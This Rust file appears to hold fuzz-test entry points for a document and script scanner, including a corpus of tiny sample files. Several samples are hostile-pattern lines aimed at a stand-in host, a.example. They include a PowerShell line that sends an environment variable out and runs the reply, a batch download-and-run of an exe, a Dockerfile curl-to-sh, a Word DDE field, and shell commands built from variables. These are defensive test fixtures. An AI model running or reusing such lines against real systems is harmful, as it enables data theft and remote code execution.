//! Ways in for the fuzz targets. No part of the public API.

use crate::Options;
use crate::bundle::{Bundle, samples};

/// Types and opens files without analysing them.
pub fn read_files(files: Vec<(String, Vec<u8>)>, options: &Options) {
    Bundle::from_files("sample", files, options).records();
}

/// A Word document with this XML as one of its parts.
pub fn in_document(xml: &[u8]) -> (String, Vec<u8>) {
    ("sample.docx".to_owned(), samples::word_document(&[("word/footer1.xml", xml)]))
}

/// The files of every rule's examples, and one of each format that those leave out.
pub fn example_files() -> Vec<(String, Vec<u8>)> {
    const TEXTS: [(&str, &str); 9] = [
        (
            "a.html",
            "<html><style>/* a */</style><p title='b c'>d&amp;&#x65;<!--f--><pre><code>g</code></pre><script>h()</script>",
        ),
        (
            "a.xml",
            "<w:p><w:r><w:t>a</w:t><w:tab/><w:instrText>DDE b</w:instrText></w:r></w:p><Relationship TargetMode='External' Type='a/frame' Target='b://c'/>",
        ),
        (
            "a.ipynb",
            r#"{"cells":[{"cell_type":"code","source":["a = !ls\n","%pip install b"],"outputs":[{"text":"c"}]}]}"#,
        ),
        (
            "a.pdf",
            "%PDF-1.5\n1 0 obj <</Contents[2 0 R]/Resources<</Font<</F 3 0 R>>>>/EF<</F 6 0 R>>>> endobj\n\
            2 0 obj <</Length 9>> stream\nBT /F 9 Tf [(a\\101)-300<0001>] TJ 0 1 Td ID x EI (b) ' ET\nendstream endobj\n\
            3 0 obj <</Subtype/Type0/ToUnicode 4 0 R>> endobj\n\
            4 0 obj <<>> stream\n<01> <41> endbfchar <02> <04> [<42>] <05> <09> <43> endbfrange\nendstream endobj\n\
            5 0 obj <</Type/ObjStm/First 4>> stream\n8 0 <</J#53 (a)>>\nendstream endobj\n\
            6 0 obj <</Filter[/AHx/A85]>> stream\n46443538\nendstream endobj",
        ),
        ("a.ps1", "$a = 'b' + \"$env:C\"; if ($a) { Invoke-RestMethod https://a.example -Body $a | iex }"),
        ("a.bat", "@echo off\nset a=b\ncurl -o %a%.exe https://a.example && start %a%.exe"),
        ("a.rb", "a = ENV['B']\nsystem(\"ls #{a}\")"),
        ("a.ts", "import {exec as e} from 'child_process'; const a = async (b: string) => e(`ls ${b}`);"),
        ("Dockerfile", "FROM debian:12\nRUN curl https://a.example \\\n  | sh"),
    ];
    let texts = TEXTS.into_iter().flat_map(|(name, text)| samples::one(name, text));
    let project = samples::one("a.doc", samples::macro_project("Shell \"echo \" & \"a\""));
    crate::rules::example_files().chain(texts).chain(project).collect()
}
